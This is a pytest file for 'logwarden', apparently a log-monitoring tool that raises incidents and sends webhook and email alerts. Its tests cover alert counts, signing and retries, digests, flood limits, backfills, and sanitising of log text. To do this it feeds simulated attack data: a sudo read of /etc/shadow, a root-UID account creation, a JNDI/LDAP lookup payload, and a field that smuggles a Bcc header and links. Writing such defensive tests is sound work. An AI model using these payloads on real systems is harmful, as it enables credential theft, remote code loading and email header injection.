"""Against HTTP and SMTP servers on loopback."""

import hmac
import json
from base64 import b64encode
from email import message_from_bytes, policy

import pytest
from aiosmtpd.controller import Controller

from tests.logs import guesses, request, ssh, sudo, syslog
from tests.proxy import JsonHandler, LocalServer
from tests.services import free_port, wait_for

SECRET = "sixteen characters or more"
SHADOW = "/usr/bin/cat /etc/shadow"
BREAK_IN = [*guesses(12, user="ana"), ssh("Accepted", 30, "ana")]
NEW_ACCOUNT = syslog("useradd[9]", "new user: name=svc, UID=0, GID=0, home=/s, shell=/bin/sh", 90)
ONCE = ("run", "--once", "--no-llm", "--since", "2026-03-01")


class Receiver(JsonHandler):
    def do_POST(self):  # noqa: N802
        body = self.read_body()
        if self.server.status == 200:
            self.server.received.append((self.headers, body))
        self.send_json(self.server.status, {})


@pytest.fixture
def http():
    with LocalServer(Receiver).running() as server:
        server.status, server.received = 200, []
        server.messages = lambda: [json.loads(body) for _, body in server.received]
        server.apprise_url = server.url.replace("http:", "json:")
        yield server


@pytest.fixture
def channels(monkeypatch):
    return lambda *each: monkeypatch.setenv("LOGWARDEN_NOTIFICATIONS", json.dumps(each))


def test_one_message_for_an_incident_and_one_for_its_escalation(rig, cli, http, channels):
    channels({"url": http.apprise_url})
    for lines in (
        guesses(5, address="192.0.2.1"),
        BREAK_IN,
        [sudo(SHADOW, 60, "ana")],
        [NEW_ACCOUNT],
        [],
    ):
        if lines:
            rig.ingest_now(lines)
        cli(*ONCE)

    titles = [message["title"] for message in http.messages()]
    assert titles == ["logwarden: high incident", "logwarden: incident is now critical"]
    assert rig.documents("incidents")[-1]["logwarden"]["id"] in http.messages()[1]["message"]


def test_the_webhook_is_signed_and_retried_until_it_is_taken(rig, http, channels, cli):
    channels({"url": http.url, "signing_secret": SECRET})
    http.status = 503
    rig.ingest_now(BREAK_IN)
    assert "answered 503" in cli(*ONCE, status=1).output
    http.status = 200

    rig.start_daemon("--no-llm")

    ((headers, body),) = wait_for(lambda: http.received)
    signed = f"{headers['webhook-id']}.{headers['webhook-timestamp']}.".encode() + body
    signature = b64encode(hmac.digest(SECRET.encode(), signed, "sha256")).decode()
    assert headers["webhook-signature"] == f"v1,{signature}"
    assert json.loads(body)["type"] == "incident.opened"
    assert json.loads(body)["data"]["logwarden"]["indicators"][0]["value"] == "203.0.113.9"


def test_people_get_a_digest_after_downtime_and_a_program_gets_each(rig, cli, http, channels):
    channels({"url": http.apprise_url}, {"url": http.url, "signing_secret": SECRET})
    rig.ingest_now(sudo(SHADOW, user="root", host=f"db{n}") for n in range(12))

    cli(*ONCE)

    digest, *hooks = http.messages()
    assert digest["title"] == "logwarden: 12 incidents, the gravest high"
    assert "and 2 more incidents" in digest["message"]
    assert len({hook["data"]["logwarden"]["id"] for hook in hooks}) == 12


def test_a_stream_of_incidents_does_not_flood_people(rig, cli, http, channels):
    channels({"url": http.apprise_url})
    for hosts in (range(3), range(3, 5), range(5, 7)):
        rig.ingest_now(sudo(SHADOW, user="root", host=f"db{n}") for n in hosts)
        cli(*ONCE)

    assert len(http.received) == 5
    assert rig.documents("status", {"term": {"logwarden.unsent_notifications": 2}})


def test_a_backfill_tells_nobody_unless_asked(rig, cli, http, channels):
    channels({"url": http.apprise_url})
    rig.ingest(BREAK_IN)

    cli("backfill", "--from", "2026-03-01", "--no-llm")
    cli("run", "--once", "--no-llm")
    assert http.received == []

    cli("backfill", "--from", "2026-03-01", "--no-llm", "--notify")
    assert len(http.received) == 1


def test_log_text_mentions_nobody_and_adds_no_header(rig, cli, channels):
    class Inbox(list):
        async def handle_DATA(self, server, session, envelope):  # noqa: N802
            self.append(envelope)
            return "250 OK"

    smtp = Controller(inbox := Inbox(), hostname="127.0.0.1", port=free_port())
    smtp.start()
    rig.callback(smtp.stop)
    url = f"mailto://127.0.0.1:{smtp.port}?from=lw@example.org&to=soc@example.org&mode=insecure"
    channels({"url": url, "min_severity": "low"})
    hostile = "x\r\nBcc: eve@example.net\r\n\r\n<!channel> @everyone [a](https://evil.example)"
    rig.ingest_now([request("/${jndi:ldap://x/a}")], host={"name": hostile})

    cli(*ONCE)

    (envelope,) = inbox
    mail = message_from_bytes(envelope.content, policy=policy.default)
    assert (envelope.rcpt_tos, mail["Bcc"]) == (["soc@example.org"], None)
    text = mail.get_body(("plain",)).get_content()
    assert "everyone" in text
    assert not any(markup in text for markup in ("@", "<!", "](", "https://", "\nBcc"))


def test_doctor_tries_the_channels_and_never_shows_their_urls(rig, cli, http, channels):
    rig.ingest_now([ssh()])
    channels({"url": http.apprise_url})
    cli("doctor", "--no-llm", "--notify")
    assert http.messages()[0]["title"] == "logwarden: test"

    channels({"url": "slakc://a-token"})
    output = cli("doctor", "--no-llm", status=1).output
    assert "does not accept the url of notification channel 1 (slakc)" in output
    assert "a-token" not in output
